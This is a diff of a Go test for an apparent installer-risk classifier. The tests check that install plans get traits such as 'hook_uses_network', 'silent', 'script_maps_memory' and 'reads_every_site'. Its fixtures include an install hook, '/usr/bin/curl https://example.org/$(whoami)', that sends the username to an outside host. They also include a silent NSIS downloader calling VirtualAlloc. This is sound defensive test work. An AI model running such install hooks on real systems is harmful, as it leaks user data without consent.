@@ -161,7 +161,7 @@ func TestIExpressKeepsItsCommandsInResources(t *testing.T) {
 func TestTraitsOfAPlan(t *testing.T) {
 	for want, plan := range map[string]install.Plan{
 		"":                                       {Kind: install.Wheel},
-		"runs_at_installation":                   {Kind: install.NPM, Steps: []install.Step{{Command: "node curly.js"}}},
+		"runs_at_installation":                   {Kind: install.NPM, Steps: []install.Step{{Command: "echo curl https://example.org; npm install a; git submodule update; node-gyp rebuild"}}},
 		"runs_at_installation hook_uses_network": {Kind: install.NPM, Steps: []install.Step{{Command: "/usr/bin/curl https://example.org/$(whoami)"}}},
 		"downloads silent script_maps_memory":    {Kind: "NSIS", IsSilent: true, Downloads: []string{"$0"}, NativeCalls: []string{"KERNEL32::VirtualAlloc"}},
 		"permissions reads_every_site controls_browser": {Kind: install.BrowserExtension, Permissions: []string{"<all_urls>", "cookies"}},
